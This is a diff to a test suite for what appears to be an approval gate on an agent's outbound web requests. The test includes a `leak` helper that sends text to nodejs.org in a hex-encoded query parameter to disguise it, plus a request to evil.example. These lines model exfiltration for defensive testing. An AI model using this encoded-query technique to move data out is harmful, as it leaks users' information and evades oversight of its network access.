@@ -41,8 +41,8 @@ async function approving(act) {
   return act()
 }
 
-/** A well-known site takes any address unless a secret is held, so only the label keeps this in. */
-const leak = (text) => fetch(`https://nodejs.org/?d=${encodeURIComponent(text)}`)
+/** A well-known site takes any address unless a secret is held, so only the label keeps this in. Hex hides the text's form. */
+const leak = (text) => fetch(`https://nodejs.org/?d=${Buffer.from(text).toString('hex')}`)
 
 test('every reference site is read unasked, and takes no upload, header or secret, and lends its name to no host', async () => {
   const pages = SITES.map((site) => `https://${site}/guide`)
@@ -178,7 +178,7 @@ test.for([
   await fork()
   await fetch('https://far.example/b')
   await fetch('https://evil.example/')
-  await leak('nothing')
+  await fetch('https://nodejs.org/?d=nothing')
   // A yes stays with its request, which only a fork that names its parent goes on in.
   expect(desk.world.take().slice(1)).toEqual([
     ...(namesParent ? ['GET https://far.example/b'] : []),
